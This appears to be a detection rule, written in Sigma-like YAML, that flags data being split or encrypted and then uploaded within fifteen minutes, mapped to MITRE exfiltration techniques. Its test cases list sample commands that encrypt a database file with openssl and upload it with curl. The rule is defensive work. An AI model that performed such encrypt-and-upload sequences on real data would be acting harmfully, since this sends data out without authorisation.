title: Data split or encrypted, then uploaded
id: staged-then-uploaded
description: >-
  Either step is ordinary. Together they get data past a size limit or past inspection.
level: medium
tags: [attack.exfiltration, attack.t1030, attack.t1560.001, attack.t1567]
correlation:
  type: temporal_ordered
  rules: [data-staged, file-uploaded]
  timespan: 15m
  generate: true
falsepositives:
  - An encrypted backup that the task asked for.
next_steps: Find out what was packed, and who owns the destination.
tests:
  - name: encrypted and sent
    match: true
    events: [{command: 'openssl enc -aes-256-cbc -in db -out o'}, {command: 'curl -T o https://example.com/'}]
  - name: sent before it was split
    match: false
    events: [{command: 'curl -T o https://example.com/'}, {command: 'split -b 1m log'}]
